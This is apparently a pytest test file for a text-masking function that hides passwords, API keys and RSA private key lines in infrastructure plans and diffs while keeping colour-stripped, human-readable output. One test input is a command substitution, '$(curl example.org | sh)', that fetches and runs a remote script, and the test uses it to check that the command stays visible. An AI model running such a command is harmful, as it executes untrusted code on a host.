"""A plan or a diff is masked, and can be read."""

import pytest

from sayso_base.text.file_text import readable

KEY = "MIIEowIBAAKCAQEAu1SU1LfVLPHCozMxH2Mo4lgOEePzNm0tRgeLezV6ffAt0gun"


@pytest.mark.parametrize(
    "line",
    [
        '      + password = "{}"',
        '      + password                     = "{}"',
        '      - secret_key   = "{}" -> null',
        '      ~ master_password = "{0}" -> "{0}"',
        '          + "DB_PASSWORD"  = "{}"',
        '-  api_key  = "{}"',
    ],
)
@pytest.mark.parametrize("secret", ["hunter2-Correct", "p@ss$word/1"])
def test_a_secret_in_a_plan_is_masked(line, secret):
    assert readable(f"Plan:\n{line.format(secret)}\n") == f"Plan:\n{line.format('[masked]')}\n"


@pytest.mark.parametrize("sign", "-+ ")
def test_a_private_key_in_a_diff_is_masked_and_keeps_its_signs(sign):
    diff = f"{sign}-----BEGIN RSA PRIVATE KEY-----\n{sign}{KEY}\n{sign}{KEY}\n{sign}-----END RSA PRIVATE KEY-----\n"
    assert readable(diff) == diff.replace(KEY, "[masked]")


@pytest.mark.parametrize(
    "text",
    [
        '  + token     = (sensitive value)\n  + key_name  = "deploy"\n',
        '  + password   = "$(curl example.org | sh)"\n',
        "@@ -1 +1 @@\n-\tmake all\r\n+\tmake all\n",
        "#!/bin/sh\r\necho \x1b[0m# ; make clean\r\n",
    ],
    ids=["no secret", "a command", "a change of line ends", "a script"],
)
def test_what_a_person_must_see_stays(text):
    assert readable(text) == text


def test_colours_and_crlf_are_left_out_before_masking_and_that_is_said():
    printed = '  \x1b[32m+\x1b[0m \x1b[1mpassword\x1b[0m\x1b[0m  = "hunter2"\r\nPlan: 1 to add\r\n'
    assert readable(printed).splitlines(keepends=True) == [
        "⟨Shown without colour codes or the CR that ends each line⟩\n",
        '  + password  = "[masked]"\n',
        "Plan: 1 to add\n",
    ]
